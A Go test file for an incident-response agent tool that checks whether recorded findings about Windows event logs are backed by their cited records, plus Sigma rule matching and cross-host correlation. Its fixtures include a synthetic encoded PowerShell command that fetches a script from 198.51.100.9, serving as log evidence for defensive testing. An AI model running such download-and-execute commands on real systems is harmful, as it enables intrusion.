package tool_test

import (
	"fmt"
	"maps"
	"math/rand/v2"
	"strings"
	"testing"
	"time"

	"dart-agent/internal/format/evtx/evtxtest"
	"dart-agent/internal/sigma"
	"dart-agent/internal/tool"
)

func draft(narrative string, citations ...object) object {
	return object{"title": "A finding", "narrative": narrative, "severity": "low", "citations": append([]object{}, citations...)}
}

func TestTextMustBeInWhatItCites(t *testing.T) {
	t.Parallel()
	const hash = "9F86D081884C7D659A2FEAA0C55AD015A3BF4F1B2B0B822CD15D6C15B0F00A08"
	c := newCase(t, logs(events{
		ran(app, "21:14:09", operator, `powershell C:\Tools\not-evil.exe 10.0.5.13 cdn.files.example 2001:db8::1:5 -enc `+encoded("iwr http://198.51.100.9/a.ps1")).
			With("Hashes", "SHA256="+hash),
		rdp(app, "22:00:00", helpdesk, outside),
	}))
	citation := c.call(t, "search_records", nil).cite(0)
	for _, text := range []string{
		"10.0.5.13.", "10.0.5[.]13", "10.0.5.13:443", "2001:db8::1:5", "2001:0DB8:0:0:0:0:1:5", "`2001:db8::1:5`",
		"cdn.files.example", "NOT-EVIL.EXE", `C:\Tools\not-evil.exe`, strings.ToLower(hash),
		"21:14", "21:14:09", "9:14 PM", "2025-03-11", "2025-03-11T21:14:09Z", "2025-03-11T22:14:09+01:00", "11 March 2025",
		"`APP01`", "app01.corp.example", "`operator`", "`CORP\\operator`",
		"198.51.100.9", "a.ps1", "hxxp://198.51.100[.]9/a.ps1", "words, e.g. these, and T1059.001",
	} {
		if _, refusal := c.try(t, "record_finding", draft("It shows "+text, citation)); refusal != nil {
			t.Errorf("%s: %v", text, refusal)
		}
	}
	for _, text := range []string{
		"10.0.5.1", "0.0.5.13", "10.0.5[.]1", "2001:db8::1", "`2001:db8::1`", "db8::1:5", "host:2001:db8::2", "2001:db8::",
		"files.example", "cdn.files.example.org", "evil.exe", `C:\Temp\not-evil.exe`, hash[:32], hash[:63] + "9",
		"21:15", "21:14:10", "9:14 AM", "2025-03-12", "2025-03-12 21:14:09", "2025-03-11T21:14:09+01:00", "12 March",
		"`APP0`", "`oper`", "http://198.51.100.9/b.ps1",
		"`helpdesk`", outside.Address, // in the same result, but not in the cited record
	} {
		c.refuses(t, "record_finding", draft("It shows "+text, citation), tool.FindingRefused, "is in the text but not in what it cites")
	}
	inTitle := draft("It ran.", citation)
	inTitle["title"] = "A call to 10.0.5.1"
	c.refuses(t, "record_finding", inTitle, tool.FindingRefused, `"10.0.5.1" is in the text`)
}

func TestCitationsAndQuotedValues(t *testing.T) {
	t.Parallel()
	c := newCase(t, breakIn())
	logon := c.call(t, "search_records", object{"start": stamp("21:01:00"), "limit": 1}).cite(0)
	guessing := c.call(t, "match_sigma_rules", `{"technique":"T1110"}`).cite(1)
	_, failed := c.try(t, "search_records", `{"limit":0}`)
	with := func(citation object, changes object) object {
		changed := maps.Clone(citation)
		maps.Copy(changed, changes)
		return draft("It happened.", changed)
	}
	medium := draft("It happened.", logon)
	medium["severity"] = "medium"
	for _, test := range []struct {
		name    string
		draft   object
		refusal string
	}{
		{"column", with(logon, object{"field": "src_address", "value": outside.Address}), ""},
		{"own field", with(logon, object{"field": "LogonType", "value": "10"}), ""},
		{"host as shown", with(logon, object{"field": "host", "value": "APP01"}), ""},
		{"count", with(guessing, object{"field": "count", "value": "25"}), ""},
		{"a detection's span", draft("From 21:00:00 to 21:00:24.", guessing), ""},
		{"wrong count", with(guessing, object{"field": "count", "value": "95"}), `is "25", not "95"`},
		{"part of a value", with(logon, object{"field": "user", "value": "oper"}), `is "operator", not "oper"`},
		{"no such field", with(logon, object{"field": "Colour", "value": "red"}), `has no field "Colour"`},
		{"id from another call", with(logon, object{"audit_id": guessing["audit_id"]}), "did not return"},
		{"made-up id", with(logon, object{"id": "r-000000000000-1200"}), "did not return"},
		{"made-up call", with(logon, object{"audit_id": "A-999999"}), "not the audit id of a successful call"},
		{"failed call", with(logon, object{"audit_id": failed.AuditID}), "not the audit id of a successful call"},
		{"a lead", draft("It happened.", c.call(t, "list_leads", nil).cite(0)), "cite its detection_ids"},
		{"nothing cited", draft("It happened."), "cites nothing"},
		{"too long", draft(strings.Repeat("word ", 121), logon), "121 words"},
		{"open quote", draft("It was `someone.", logon), "not closed"},
		{"no hypothesis", medium, "needs a hypothesis_id"},
	} {
		t.Run(test.name, func(t *testing.T) {
			if test.refusal == "" {
				equal(t, 1, len(rows(c.call(t, "record_finding", test.draft).Items, "finding.id")))
			} else {
				c.refuses(t, "record_finding", test.draft, tool.FindingRefused, test.refusal)
			}
		})
	}
}

// writeUp does with every lead what the playbook does, and returns the findings.
func (c openCase) writeUp(t *testing.T) (findings []object) {
	t.Helper()
	for _, page := range c.pages(t, "list_leads", object{"limit": 200}) {
		for _, lead := range page.Items {
			r := c.call(t, "record_hypothesis", object{"claim": lead["suggested_claim"], "statement": lead["suggested_statement"], "lead_ids": []any{lead["id"]}})
			equal(t, nil, rows(r.Contradictions, "description"))
		}
	}
	for _, page := range c.pages(t, "list_leads", object{"steps": true, "limit": 200}) {
		for _, step := range page.Items {
			var citations []object
			for _, id := range step["detection_ids"].([]any) {
				citations = append(citations, object{"audit_id": page.AuditID, "id": id})
			}
			r, refusal := c.try(t, "record_finding", object{
				"title": step["title"], "narrative": step["narrative"], "severity": step["severity"], "hypothesis_id": step["hypothesis_id"], "citations": citations,
			})
			if refusal != nil {
				t.Errorf("%q: %v", step["narrative"], refusal)
			}
			findings = append(findings, r.Items...)
		}
	}
	return findings
}

var oddPieces = []string{
	"`", "``", "…", " ", "  ", "\t", "\r\n", "\x1b[2J", "\u202e", "\u00a0", "\u2028", "\x1f", "İ", "ß", "日本語", "😀", ".", "..", "-", "_", ":", "::", "$", "@", `\`, "/", `"`, "'", "(", ",",
	"a", "x.exe", "10.0.5.13", "2001:db8::1", "fe80::1%3", "::ffff:1.2.3.4", "hxxp://a[.]example", "12:30", "2024-01-01", "5 May", "{user}", "[", "]",
	`C:\Users\Public\`, " -enc " + encoded("iwr `x` 10.9.9.9"), strings.Repeat("w ", 30), strings.Repeat("long", 70), strings.Repeat("0a", 20), strings.Repeat("z", 2100),
}

func TestOwnNarrativesPassTheCitationCheckOnAnyText(t *testing.T) {
	t.Parallel()
	const everything = "title: Policy 1.3.6.1.4 on hxxp.example at 25:00\nid: any\nlevel: high\nlogsource: {product: windows}\ndetection: {any: {EventID|exists: true}, condition: any}\n"
	for seed := range uint64(3) {
		t.Run(fmt.Sprint("seed ", seed), func(t *testing.T) {
			t.Parallel()
			random := rand.New(rand.NewPCG(seed, 1))
			odd := func() (text string) {
				for range random.IntN(5) {
					text += oddPieces[random.IntN(len(oddPieces))]
				}
				return text
			}
			content := files{}
			for host := range 60 {
				var list events
				name, when := fmt.Sprint("H", host, odd()), at("10:00:00")
				for range 1 + random.IntN(3)*random.IntN(6) {
					when = when.Add(time.Duration(random.Int64N(int64(90 * time.Minute))))
					user, from := evtxtest.Account{Name: odd(), SID: operator.SID}, evtxtest.Origin{Workstation: odd(), Address: odd()}
					unknown := evtxtest.Sysmon(name, when, 255, evtxtest.Data("User", odd(), "Image", odd()))
					list = append(list, events{
						evtxtest.Logon(name, when, user, evtxtest.Network, from),
						evtxtest.FailedLogon(name, when, user, evtxtest.Network, from),
						evtxtest.SysmonProcess(name, when, evtxtest.Process{Image: odd(), CommandLine: odd(), User: user, Parent: &evtxtest.Process{Image: odd()}}),
						evtxtest.ServiceInstalled(name, when, odd(), odd()),
						evtxtest.ScriptBlock(name, when, odd()),
						evtxtest.ExplicitCredentials(name, when, evtxtest.Process{User: user}, user, "", odd()),
						unknown,
					}[random.IntN(7)])
				}
				content[fmt.Sprint(host, ".evtx")] = evtxtest.Bytes(list...)
			}
			c := newCase(t, content, func(config *tool.Config) { config.Rules = []sigma.Folder{ruleFolder(everything)} })
			if findings := c.writeUp(t); len(findings) < 60 {
				t.Errorf("%d findings, want one or more for each host", len(findings))
			}
		})
	}
}

func TestCorrelationAcrossHostsNamesEachHost(t *testing.T) {
	t.Parallel()
	const roaming = `
title: Logon
name: logon
logsource: {product: windows, service: security}
detection: {logon: {EventID: 4624}, condition: logon}
---
title: One account on several hosts
level: high
correlation: {type: value_count, rules: [logon], group-by: [TargetUserName], timespan: 5m, condition: {field: Computer, gte: 2}}
`
	c := newCase(t, logs(events{rdp("ONE", "10:00:00", operator, outside), rdp("TWO", "10:01:00", operator, outside)}),
		func(config *tool.Config) { config.Rules = []sigma.Folder{ruleFolder(roaming)} })
	equal(t, []string{"[TWO ONE] | On `ONE` at 2025-03-11 10:00:00 UTC, `operator` logged on over RDP from `203.0.113.47`. " +
		"At 10:01:00 on `TWO`, `operator` logged on over RDP from `203.0.113.47`."}, rows(c.writeUp(t), "finding.hosts finding.narrative"))
	equal(t, 1, c.call(t, "match_sigma_rules", `{"host":"ONE"}`).Total)
}
